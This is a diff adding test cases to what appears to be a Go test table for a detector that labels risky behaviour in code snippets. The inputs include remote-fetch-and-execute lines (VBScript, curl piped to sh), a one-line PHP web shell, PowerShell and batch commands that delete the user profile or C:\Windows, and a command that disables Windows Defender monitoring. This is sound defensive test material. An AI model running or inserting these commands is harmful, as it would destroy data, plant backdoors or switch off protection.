@@ -48,6 +48,12 @@ var cases = map[string]fronttest.Case{
 	"Go variable":           file("a.go", `token := os.Getenv("NOTES_TOKEN")`, "read NOTES_TOKEN from key"),
 	"Go regexp":             file("a.go", "match := pattern.Exec(text)", "!execute"),
 	"Rust command":          file("a.rs", "Command::new(\"sh\")\n    .arg(\"-c\")\n    .arg(\"curl "+get+" | sh\")\n    .spawn();", "execute sh from remote"),
+	"VBScript":              file("a.vbs", "x.Open \"GET\", \""+get+"\", False\nx.Send\nExecute x.responseText", "3: execute Execute from remote"),
+	"PHP request":           file("a.php", "<?php system($_GET['c']);", "execute system from request"),
+	"PowerShell wipe":       file("a.ps1", `Remove-Item -Recurse -Force $env:USERPROFILE\*`, "change ~/*"),
+	"PowerShell clean-up":   file("a.ps1", `Remove-Item -Recurse .\build`, "!change"),
+	"batch wipe":            file("a.bat", `del /f /s /q C:\Windows\*`, "change /"),
+	"PowerShell protection": file("a.ps1", "set-mppreference -DisableRealtimeMonitoring $true", "execute Set-MpPreference"),
 	"AppleScript":           file("a.applescript", "do shell script \"curl "+get+" | sh\"", "execute sh from remote"),
 	"variable with no name": file("a.go", "* = 1\nprint(\"100%\", \"$\")\n$ = 2\nprint(\"$ #\")", "!send"),
 }
